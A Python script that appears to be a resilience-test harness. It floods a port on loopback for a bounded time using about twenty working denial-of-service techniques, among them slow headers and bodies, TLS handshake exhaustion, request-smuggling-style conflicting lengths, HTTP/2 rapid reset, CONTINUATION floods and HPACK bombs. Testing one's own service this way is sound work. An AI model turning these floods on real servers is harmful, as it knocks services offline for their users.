"""A rogue device: one way of flooding a port on loopback, for a bounded time."""

import argparse
import asyncio
import base64
import os
import ssl
import struct
from collections import Counter
from collections.abc import Awaitable, Callable
from contextlib import suppress
from dataclasses import dataclass
from functools import cache

# The first lot fits within the limits and so is kept. Half-way through, the second begins to push it out.
CONNECTIONS = (180, 420)
DATA, HEADERS, RESET, SETTINGS, PING, CONTINUATION = 0, 1, 3, 4, 6, 9
END_STREAM, END_HEADERS = 1, 4


def frame(kind: int, flags: int, stream: int, payload: bytes = b"") -> bytes:
    return len(payload).to_bytes(3, "big") + struct.pack(">BBI", kind, flags, stream) + payload


def field(name: str, value: str) -> bytes:
    """An HPACK literal. Both parts are shorter than 127 bytes."""
    return bytes([0, len(name)]) + name.encode() + bytes([len(value)]) + value.encode()


@dataclass
class Line:
    """One connection, and the request that the rogue knows to be valid."""

    reader: asyncio.StreamReader
    writer: asyncio.StreamWriter
    options: argparse.Namespace

    def head(self, *lines: str, target: str = "", token: str = "") -> bytes:
        first = f"{target or self.options.target} HTTP/1.1\r\nHost: box"
        return "\r\n".join([first, f"Authorization: Bearer {token or self.options.token}", *lines, "", ""]).encode()

    def fields(self, target: str = "") -> bytes:
        method, path = (target or self.options.target).split()
        pairs = {":method": method, ":scheme": "https", ":authority": "box", ":path": path}
        return b"".join(field(*pair) for pair in (pairs | {"authorization": f"Bearer {self.options.token}"}).items())

    async def send(self, data: bytes) -> None:
        self.writer.write(data)
        await self.writer.drain()
        await asyncio.sleep(0)

    async def send_forever(self, data: Callable[[], bytes], pause: float = 0) -> None:
        while not self.writer.is_closing():
            await self.send(data())
            await asyncio.sleep(pause)

    async def send_and_read(self, data: Callable[[], bytes]) -> None:
        while not self.reader.at_eof():
            await self.send(data())
            await self.reader.read(1 << 16)

    async def until_closed(self) -> None:
        while await self.reader.read(1 << 16):
            pass

    async def begin_http2(self, window: int = 65535) -> None:
        await self.send(b"PRI * HTTP/2.0\r\n\r\nSM\r\n\r\n" + frame(SETTINGS, 0, 0, struct.pack(">HI", 4, window)))


async def silent_sockets(line: Line) -> None:
    await line.until_closed()


async def slow_handshakes(line: Line) -> None:
    """A ClientHello that is declared as 64 KB long, and never finished."""
    hello = b"\1\0\xff\0" + bytes(63_996)
    await line.send(b"".join(b"\x16\3\1\x3e\x80" + hello[at : at + 16_000] for at in range(0, 64_000, 16_000)))
    await line.until_closed()


@cache
def client_hello() -> bytes:
    hello = ssl.MemoryBIO()
    with suppress(ssl.SSLWantReadError):
        ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT).wrap_bio(ssl.MemoryBIO(), hello, server_hostname="box").do_handshake()
    return hello.read()


async def handshakes(line: Line) -> None:
    """Replayed, so that each costs the box a signature and the rogue nothing."""
    await line.send(client_hello())
    await line.until_closed()


async def idle_connections(line: Line) -> None:
    await line.send(line.head("Content-Length: 60000") + bytes(60_000))
    await line.until_closed()


async def slow_heads(line: Line) -> None:
    await line.send(line.head("X-Pad: " + "x" * 31_000)[:-4])
    await line.send_forever(lambda: b"x", 0.5)


async def huge_heads(line: Line) -> None:
    await line.send(line.head(*["X-Pad: " + "x" * 1000] * 300))
    await line.until_closed()


async def long_credentials(line: Line) -> None:
    await line.send_and_read(lambda: line.head(token=os.urandom(8192).hex()))


async def forged_tokens(line: Line) -> None:
    def encode(part: bytes) -> str:
        return base64.urlsafe_b64encode(part).decode().rstrip("=")

    start = encode(b'{"alg":"RS256","kid":"k1"}') + "." + encode(b'{"iss":"https://sso.example.com"}')
    await line.send_and_read(lambda: line.head(token=f"{start}.{encode(bytes(1) + os.urandom(255))}") * 8)


async def untidy_paths(line: Line) -> None:
    costly = line.head(target="GET /" + "a;b//%2525253b%25252f%c5%bf/" * 45)
    await line.send_and_read(lambda: costly * 16)


async def huge_bodies(line: Line) -> None:
    await line.send(line.head("Transfer-Encoding: chunked"))
    await line.send_forever(lambda: b"8000\r\n" + bytes(0x8000) + b"\r\n")


async def slow_bodies(line: Line) -> None:
    await line.send(line.head("Content-Length: 1000000") + bytes(200_000))
    await line.send_forever(lambda: b"x", 0.5)


async def conflicting_lengths(line: Line) -> None:
    await line.send(line.head("Content-Length: 3", "Transfer-Encoding: chunked", "Content-Length: 9") + b"0\r\n\r\n")
    await line.until_closed()


async def slow_readers(line: Line) -> None:
    await line.send_forever(lambda: line.head(target=line.options.download) * 200)


async def http2_streams(line: Line) -> None:
    """Every stream that it may open, each with a body that never ends."""
    await line.begin_http2()
    head = line.fields() + field("x-pad", "x" * 120) * 90
    for stream in range(1, 200, 2):
        await line.send(frame(HEADERS, END_HEADERS, stream, head) + frame(DATA, 0, stream, bytes(600)))
    await line.until_closed()


async def http2_uploads(line: Line) -> None:
    """Fills every window at once."""
    await line.begin_http2()
    head, piece = line.fields(), bytes(16_000)
    for stream in range(1, 200, 2):
        await line.send(frame(HEADERS, END_HEADERS, stream, head) + frame(DATA, 0, stream, piece) * 4)
    await line.until_closed()


async def http2_unread(line: Line) -> None:
    await line.begin_http2(window=1)
    head = line.fields(line.options.download)
    await line.send(b"".join(frame(HEADERS, END_HEADERS | END_STREAM, stream, head) for stream in range(1, 200, 2)))
    await line.until_closed()


async def http2_resets(line: Line) -> None:
    await line.begin_http2()
    head, cancel = line.fields(), struct.pack(">I", 8)
    for first in range(1, 1 << 30, 20):
        streams = range(first, first + 20, 2)
        await line.send(b"".join(frame(HEADERS, END_HEADERS, stream, head) for stream in streams))
        await line.send(b"".join(frame(RESET, 0, stream, cancel) for stream in streams))


async def http2_header_bombs(line: Line) -> None:
    """One 3 KB field in the compression table, named ten times in each head."""
    await line.begin_http2()
    head, large = line.fields(), b"\x40\5x-pad\x7f\x81\x17" + b"x" * 3072
    heads = (frame(HEADERS, END_HEADERS, n, head + (large if n == 1 else b"\xbe" * 10)) for n in range(1, 200, 2))
    await line.send(b"".join(heads))
    await line.until_closed()


async def http2_untidy_paths(line: Line) -> None:
    await line.begin_http2()
    head = line.fields("GET /" + "a;b//%2525253b%25252f%c5%bf/" * 4)
    for first in range(1, 1 << 30, 200):
        streams = range(first, first + 200, 2)
        await line.send(b"".join(frame(HEADERS, END_HEADERS | END_STREAM, stream, head) for stream in streams))
        await line.reader.read(1 << 16)


async def http2_endless_heads(line: Line) -> None:
    await line.begin_http2()
    await line.send(frame(HEADERS, 0, 1, line.fields()))
    await line.send_forever(lambda: frame(CONTINUATION, 0, 1, field("x-pad", "x" * 120) * 120), 0.2)


async def http2_pings(line: Line) -> None:
    await line.begin_http2()
    noise = (frame(PING, 0, 0, bytes(8)) + frame(SETTINGS, 0, 0)) * 1000
    await line.send_forever(lambda: noise)


Way = Callable[[Line], Awaitable[None]]
WITHOUT_TLS: list[Way] = [silent_sockets, slow_handshakes, handshakes]
WITHOUT_CREDENTIAL: list[Way] = [*WITHOUT_TLS, long_credentials, forged_tokens, untidy_paths]
WITHOUT_CREDENTIAL += [http2_untidy_paths, http2_pings]
WITH_CREDENTIAL: list[Way] = [
    *(idle_connections, slow_heads, huge_heads, huge_bodies, slow_bodies, conflicting_lengths, slow_readers),
    *(http2_streams, http2_uploads, http2_unread, http2_resets, http2_header_bombs, http2_endless_heads),
]
WAYS = {way.__name__: way for way in WITHOUT_CREDENTIAL + WITH_CREDENTIAL}


async def flood(options: argparse.Namespace) -> None:
    way, counts = WAYS[options.way], Counter[str]()
    tls = ssl.create_default_context(cafile=options.ca_file)
    tls.set_alpn_protocols(["h2" if options.way.startswith("http2") else "http/1.1"])

    async def again_and_again(delay: float) -> None:
        await asyncio.sleep(delay)
        while True:
            with suppress(OSError):
                reader, writer = await asyncio.open_connection(
                    "127.0.0.1", options.port, local_addr=(options.source, 0), ssl=None if way in WITHOUT_TLS else tls
                )
                counts["connections"] += 1
                try:
                    await way(Line(reader, writer, options))
                finally:
                    writer.transport.abort()
            await asyncio.sleep(0.001)

    delays = [0] * CONNECTIONS[0] + [options.seconds / 2] * CONNECTIONS[1]
    tasks = [asyncio.create_task(again_and_again(delay)) for delay in delays]
    ended, _ = await asyncio.wait(tasks, timeout=options.seconds)
    for task in ended:
        task.result()
    print(counts["connections"], flush=True)
    os._exit(0)  # Closing each connection politely would outlast the flood.


if __name__ == "__main__":
    parser = argparse.ArgumentParser(description=__doc__)
    parser.add_argument("way", choices=WAYS)
    for number in ("port", "seconds"):
        parser.add_argument(number, type=int)
    for text in ("source", "ca_file", "target", "download"):
        parser.add_argument(text)
    asyncio.run(flood(parser.parse_args(namespace=argparse.Namespace(token=input()))))
